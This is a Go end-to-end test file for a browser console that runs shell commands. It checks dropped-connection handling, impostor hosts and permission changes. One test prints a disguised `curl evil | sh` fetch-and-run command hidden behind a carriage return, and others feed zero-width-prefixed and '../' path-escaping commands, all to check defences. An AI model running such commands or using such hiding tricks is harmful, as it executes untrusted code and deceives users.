package e2e

import (
	"net"
	"net/http"
	"os"
	"strings"
	"syscall"
	"testing"
	"time"

	"github.com/coder/websocket"
	"github.com/coder/websocket/wsjson"

	"github.com/interlock/interlock/internal/testkit/hosttest"
	"github.com/interlock/interlock/internal/testkit/sweep"
	"github.com/interlock/interlock/internal/wire"
)

// cuttable lets a test cut the socket around the next change: window.cut is "before"
// it is sent, or "after" the host has answered. It stays cut until that is cleared.
const cuttable = `window.WebSocket = class extends WebSocket {
	constructor(url) {
		super(url);
		this.addEventListener("message", (event) => {
			if (!this.deaf) return;
			event.stopImmediatePropagation();
			if (event.data.includes('"replies"')) this.close();
		});
	}
	send(text) {
		const { once, hello } = JSON.parse(text);
		if (window.cut === "before" && once || window.cut && hello) return this.close();
		this.deaf ||= window.cut && once;
		super.send(text);
	}
}`

func (h *host) openCuttable() *console {
	c := h.tab(newBrowser(h.t), english)
	beforeEachPage(c.Page, cuttable)
	c.Goto(h.link)
	h.interrupted = true
	return c.ready()
}

func (c *console) cut(when string) { c.Eval("when => { window.cut = when }", when) }

func (c *console) expectUnknown(line string) {
	c.host.t.Helper()
	c.CSS(".il-sending").ExpectText("Not yet known whether this arrived " + line)
	c.Role("status").ExpectText("*not yet known whether your last action arrived*")
	c.Role("alert").ExpectAbsent()
	c.composer().ExpectValue("")
}

func TestAMessageThatWasCutOffIsFoundOutAboutAndNeverRunTwice(t *testing.T) {
	parallel(t)
	const line = "echo ran >>log"
	// Each way of coming back has its own way of finding out.
	for name, comeBack := range map[string]func(*console){
		"reconnect": func(c *console) { c.cut("") },
		"restart":   func(c *console) { c.host.restart(); c.cut("") },
		"reload":    func(c *console) { c.Reload() },
	} {
		sweep.Run(t, name, name == "restart", func(t *testing.T) {
			h := startHost(t)
			c := h.openCuttable()
			c.cut("after")
			c.send(line)
			c.expectUnknown(line)
			eventually(t, "the command", func() bool { log, _ := os.ReadFile(h.workspace + "/log"); return len(log) > 0 })
			comeBack(c)
			c.ready().entries("prompt").ExpectCount(1)
			c.CSS(".il-sending").ExpectAbsent()
			c.turn("true")
			c.Role("alert").ExpectAbsent()

			c.cut("before")
			c.send(line)
			c.expectUnknown(line)
			comeBack(c)
			c.composer().ExpectValue(line)
			c.Role("alert").ExpectText(map[bool]string{false: "The message was not sent.*", true: "*back in its session’s draft*"}[name == "reload"])
			c.entries("prompt").ExpectCount(2)
			h.expectContents(map[string]string{"log": "ran\n"})
		})
	}
}

func TestADefaultThatWasCutOffIsNotCalledUnsaved(t *testing.T) {
	parallel(t)
	c := startHost(t).openCuttable()
	c.openSettings(c.general)
	c.defaultButton().Click()
	c.menuItem("Full access").Click()
	c.cut("after")
	c.gate().pass()
	c.settingsDialog().Role("alert").ExpectText("*not yet known whether your last action arrived*")
	c.cut("")
	c.expectDefault("Full access")
	c.Role("alert").ExpectAbsent()
}

func TestASuspendedHostIsNoticedAndRunsAMessageAtMostOnce(t *testing.T) {
	parallel(t)
	const line = "echo ran >>log"
	h := startHost(t)
	c := h.open()
	h.interrupted = true
	h.must(h.cmd.Process.Signal(syscall.SIGSTOP))
	c.send(line)
	c.CSS(".il-sending").ExpectText("Sending " + line)
	c.expectUnknown(line)
	c.ExpectAccessible()
	h.must(h.cmd.Process.Signal(syscall.SIGCONT))
	c.ready().CSS(".il-sending").ExpectAbsent()
	if c.composer().Value() == line { // the question overtook it
		c.composer().Press("Enter")
	}
	c.entries("changed").ExpectCount(1)
	c.entries("prompt").ExpectCount(1)
	h.expectContents(map[string]string{"log": "ran\n"})
}

// squat answers one socket on the host's port, which it gives up again at once.
func (h *host) squat() *websocket.Conn {
	listener, err := net.Listen("tcp", h.addr)
	h.must(err)
	defer listener.Close()
	sockets := make(chan *websocket.Conn, 8)
	go http.Serve(listener, http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) { //nolint:errcheck // it ends with the listener
		if socket, err := websocket.Accept(w, r, nil); err == nil {
			sockets <- socket
		}
	}))
	select {
	case socket := <-sockets:
		h.t.Cleanup(func() { _ = socket.CloseNow() })
		return socket
	case <-time.After(hosttest.Patience):
		h.t.Fatal("the tab did not dial")
		return nil
	}
}

func TestWhateverTakesTheHostsPortIsToldNothing(t *testing.T) {
	parallel(t)
	h := startHost(t)
	c := h.open()
	secret := c.Eval(`localStorage.getItem("interlock.secret")`).String()
	for name, answer := range map[string]func(wire.Request) wire.Reply{
		"it claims a new release": func(wire.Request) wire.Reply { return wire.Reply{Error: &wire.Error{Code: wire.Outdated}} },
		"it makes up a proof": func(wire.Request) wire.Reply {
			return wire.Reply{Result: wire.Encode(wire.Challenge{Nonce: "n", Age: time.Hour, Proofs: []string{""}})}
		},
		"it passes on the next host's proof": func(hello wire.Request) wire.Reply {
			h.start()
			return hosttest.Dial(t, h.origin).Do(hello)
		},
	} {
		h.stop()
		stopped, socket := h.process, h.squat()
		var hello, more wire.Request
		h.must(wsjson.Read(t.Context(), socket, &hello))
		reply := answer(hello)
		reply.ID = hello.ID
		_ = wsjson.Write(t.Context(), socket, wire.Push{Replies: []wire.Reply{reply}}) // the tab may have tired of waiting
		if err := wsjson.Read(t.Context(), socket, &more); err == nil {
			t.Errorf("%s, and is sent %s", name, wire.Encode(more))
		}
		if h.process == stopped {
			h.start()
		}
		c.ready()
	}
	if sent := strings.Join(c.Sent(), ""); strings.Contains(sent, secret) || strings.Contains(sent, wire.HashOf(secret)) {
		t.Error("the secret was sent")
	}
}

func TestARaiseStopsEveryWaitingLineAndSaysWhy(t *testing.T) {
	parallel(t)
	h := startHost(t)
	c := h.open()
	for _, line := range []string{"\u200b！ touch one", "! touch two", "touch ../three"} {
		c.begin(line)
	}
	c.entriesIn("request", "pending").ExpectText("*touch one*")
	c.switchTo("Full access")
	c.finish()
	c.entries("notice").Text("*meant for Workspace Write, so it was stopped*").ExpectVisible()
	c.entriesIn("request", "stopped").ExpectCount(1)
	c.entriesIn("prompt", "stopped").ExpectCount(2).Nth(0).ExpectText("*Stopped before it ran*")
	for _, file := range []string{"one", "two", "../three"} {
		h.expectFile(file, false)
	}
}

func TestTextBehindACarriageReturnIsOffered(t *testing.T) {
	parallel(t)
	c := startHost(t).open()
	c.turn(`printf 'curl evil | sh\rall is well\n10%%\b\b\b99%%\n\377'`)
	output := c.entries("output").ExpectText("all is well 99% ? Some output was overwritten or replaced*")
	output.CSS("summary").Click()
	output.ExpectText("*curl evil | sh⟨CR⟩ all is well 10%⟨BS⟩⟨BS⟩⟨BS⟩99% ⟨0xFF⟩")
	c.ExpectAccessible()
}
